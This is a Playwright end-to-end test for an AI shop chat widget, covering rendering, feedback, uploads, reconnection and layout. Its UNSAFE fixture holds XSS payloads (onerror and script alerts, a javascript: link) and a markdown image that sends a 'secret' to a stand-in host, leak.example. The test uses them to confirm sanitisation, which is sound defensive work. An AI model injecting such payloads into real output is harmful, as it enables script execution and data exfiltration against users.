"""The manual's first example, on a server without authentication that was installed from the wheel."""

from pathlib import Path

import pytest
from playwright.async_api import expect

from gql_server.testing.model import Gate, HttpError
from gql_server.testing.waiting import eventually
from tests.widget.shop import PHONE, RUDE_STYLES

PICTURE = Path(__file__).parents[2] / "docs/console.png"
PRICES = """ ways** to send it:

| Service | Takes | Price |
|---|---|--:|
| Standard | 3~5 or 6~7 days | €4.90 |
| Express | 1 day | €12.00 |

1. Print the [label](https://shop.example/label).
2. Write `RMA-4711` on the box &amp; seal it: &euro;0 &rarr; &notes; &semi;"""
UNSAFE = """<img src=x onerror="alert(1)"><script>alert(2)</script>

[click](javascript:alert(3)) ![chart](https://leak.example/?secret) <a href="https://leak.example">raw</a>

```html
<b>A line of code that is a good deal longer than the panel is wide</b>
```"""
LOOK = """(panel) => [panel, ...panel.querySelectorAll("h2, p, button, textarea")].map((each) => {
    const { color, font, letterSpacing, textTransform, backgroundColor } = getComputedStyle(each);
    return [color, font, letterSpacing, textTransform, backgroundColor, each.getBoundingClientRect().toJSON()];
})"""


async def test_one_line_gives_a_whole_chat(installed, spawn, shop, widget, model):
    shop.server = server = await spawn("serve", command=installed / "gql-server")
    page, keyboard = widget.page, widget.page.keyboard
    await page.goto(shop.url)
    await expect(widget.button("Open chat")).to_be_visible()
    assert [url for url in widget.requests if url.startswith(server.url)] == [f"{server.url}/widget.js"]

    model.reply("There are **two", gate := Gate(), PRICES)
    await keyboard.press("Tab")
    await keyboard.press("Enter")
    await expect(widget.box).to_be_focused()
    await keyboard.type("How do I send it back?\n")
    await widget.shows("There are **two")
    await keyboard.press("Escape")
    await expect(widget.button("Open chat")).to_be_focused()
    gate.release()
    await widget.button("Open chat, which has a new reply").click()
    await expect(widget.log.locator("strong")).to_have_text("two ways")
    await expect(page.get_by_role("row", name="Standard 3~5 or 6~7 days €4.90")).to_be_visible()
    await widget.shows("Write RMA-4711 on the box & seal it: €0 → &notes; ;")
    await widget.audit("bubble")

    await widget.button("Not helpful").click()
    await page.get_by_label("What went wrong?").fill("Too dear")
    await keyboard.press("Enter")
    await widget.shows("Thank you")
    rated = await server.data("{ messages(rating: DOWN) { nodes { feedback { comment } } } }")
    assert rated["messages"]["nodes"] == [{"feedback": {"comment": "Too dear"}}]

    # It is still there after a reload, and looks the same whatever the page's styles.
    await page.reload()
    await expect(widget.button("Not helpful")).to_have_attribute("aria-pressed", "true")
    look = await widget.panel.evaluate(LOOK)
    plain, shop.styles = shop.styles, RUDE_STYLES
    await page.reload()
    await expect(widget.button("Not helpful")).to_be_visible()
    assert await widget.panel.evaluate(LOOK) == look
    shop.styles = plain
    await page.reload()

    await widget.button("New conversation").click()
    await widget.button("Start another").click()
    await widget.is_empty()
    model.reply("Once upon", Gate())
    model.reply(HttpError(401))
    model.reply("I have read both.")
    files = [{"name": "receipt.txt", "mimeType": "text/plain", "buffer": b"Order 4711"}]
    files.append({"name": "parcel.png", "mimeType": "image/png", "buffer": PICTURE.read_bytes()})
    await page.locator("input[type=file]").set_input_files(files)
    await expect(widget.button("Remove receipt.txt")).to_be_visible()
    await widget.send("Here is the receipt.")
    await widget.shows("Once upon")
    assert "Order 4711" in model.requests[-1].last_user_text
    await eventually(lambda: page.get_by_alt_text("parcel.png").evaluate("(image) => image.naturalWidth"))
    async with page.expect_download() as download:
        await widget.button("receipt.txt").click()
    assert (await download.value).suggested_filename == "receipt.txt"
    await widget.button("Stop").click()
    await widget.shows("This reply was stopped.")
    await widget.button("Try again").click()
    await expect(widget.alert).to_contain_text("The assistant could not answer.")
    await widget.audit("files")
    await widget.button("Try again").click()
    await widget.shows("I have read both.")

    await widget.send("nul \0")
    await expect(widget.alert).to_contain_text("U+0000")
    await expect(widget.box).to_have_value("nul \0")

    await server.stop()
    await widget.send("Tell me more")
    await expect(widget.alert).to_contain_text("Check your connection and try again.")
    await expect(page.get_by_text("Reconnecting…")).to_be_visible()
    await server.start()
    model.reply("A line.\n\n" * 30, gate := Gate(), "Another line.\n\n" * 30)
    await widget.box.press("Enter")
    await expect(widget.log.get_by_text("A line.").last).to_be_in_viewport()
    await widget.complains("ERR_CONNECTION_REFUSED")

    # Whoever scrolls up to read stays where they are while the reply grows.
    asked = widget.log.get_by_text("Tell me more")
    await asked.scroll_into_view_if_needed()
    await expect(asked).to_be_in_viewport()
    place = await asked.bounding_box()
    gate.release()
    await expect(widget.log.get_by_text("Another line.")).to_have_count(30)
    assert await asked.bounding_box() == pytest.approx(place, abs=2)

    model.reply(UNSAFE)
    await widget.send("<b>Show</b> me")
    await widget.shows('<img src=x onerror="alert(1)"><script>alert(2)</script>')
    await widget.shows("<b>Show</b> me")
    await expect(widget.log.get_by_role("link")).to_have_text(["chart"])
    assert [url for url in widget.requests if not url.startswith((server.url, shop.url))] == []

    await page.set_viewport_size(PHONE)
    await expect(page.locator("dialog:modal")).to_be_visible()
    assert await widget.panel.bounding_box() == {"x": 0, "y": 0, **PHONE}
    assert not await widget.log.evaluate("(log) => log.scrollWidth > log.clientWidth")
    await expect(widget.log.locator("pre")).to_be_in_viewport()
    await widget.panel.get_by_role("button", name="Close chat").click()
    await expect(widget.button("Open chat")).to_be_focused()
